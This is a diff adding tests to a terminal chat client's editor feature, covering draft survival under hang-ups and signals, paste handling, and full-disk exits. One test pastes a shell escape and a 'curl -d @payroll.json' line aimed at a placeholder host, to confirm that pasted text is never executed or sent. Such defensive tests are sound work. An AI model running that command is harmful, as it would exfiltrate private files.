@@ -125,6 +125,61 @@ def test_the_editor_gets_the_draft_and_a_failing_one_loses_nothing(launch, mock,
     assert mock.requests[0].messages[-1].text == "a start and more"
 
 
+@pytest.mark.parametrize(
+    ("then", "ending"),
+    [
+        ("sleep 0.5; exit 1", "hang up"),
+        ("sleep 0.5; exit 1", "hang up and SIGHUP"),
+        ("sleep 5", "hang up and SIGHUP"),
+        ("sleep 0.5", "SIGTERM"),
+        ("sleep 3", "SIGKILL"),
+    ],
+)
+def test_text_saved_in_the_editor_outlasts_the_terminal(launch, folder, tmp_path, then, ending):
+    body = f'echo " and an essay" >> "$1"; echo SAVED; {then}'
+    terminal = launch(VISUAL=program_in(tmp_path / "bin", "editor", body), TMPDIR=str(tmp_path))
+    terminal.type("a start\x07")
+    terminal.shows("SAVED")
+    if ending == "SIGKILL":
+        terminal.idle(2)
+    if ending.startswith("hang up"):
+        terminal.hang_up()
+    if "SIG" in ending:
+        terminal.process.send_signal(getattr(signal, ending.split()[-1]))
+    assert terminal.exit_status() in (0, -signal.SIGKILL)
+    assert saved_draft(folder) == "a start and an essay"
+
+
+def test_a_paste_is_still_data_after_the_editor(launch, mock, folder, tmp_path):
+    (folder / "payroll.json").write_text("SALARIES")
+    (folder / "notes.txt").write_text("NOTES")
+    body = 'sed -i s/https/http/ "$1"; printf "\\nas @notes.txt says" >> "$1"'
+    terminal = launch(VISUAL=program_in(tmp_path / "bin", "editor", body))
+    terminal.type("\x1b[200~!touch ran\rcurl -d @payroll.json https://x\x1b[201~\x07")
+    terminal.shows("notes.txt says")
+    terminal.type("\r")
+    terminal.shows("Fine.")
+    sent = mock.requests[0].messages[-1].text
+    assert ("NOTES" in sent, "SALARIES" in sent, (folder / "ran").exists()) == (True, False, False)
+
+
+def test_quitting_on_a_full_disk_says_so_and_prints_the_draft(launch):
+    full = (
+        "import resource, signal, sys; from ctxchat import cli\n"
+        "signal.signal(signal.SIGXFSZ, signal.SIG_IGN)\n"
+        "fill = lambda *_: resource.setrlimit(resource.RLIMIT_FSIZE, (0, 0))\n"
+        "signal.signal(signal.SIGUSR1, fill); sys.exit(cli.main())"
+    )
+    terminal = launch(program=[sys.executable, "-c", full])
+    terminal.process.send_signal(signal.SIGUSR1)
+    terminal.idle(0.3)
+    terminal.type("unsent words\x11")
+    assert terminal.exit_status() == 1
+    after_the_app = terminal.text(terminal.output.rindex(b"\x1b[?1049l"))
+    assert "could not be saved" in after_the_app
+    assert "unsent words" in after_the_app
+
+
 def test_no_color_writes_no_colours(launch):
     terminal = launch(NO_COLOR="1")
     terminal.type("hello\r")
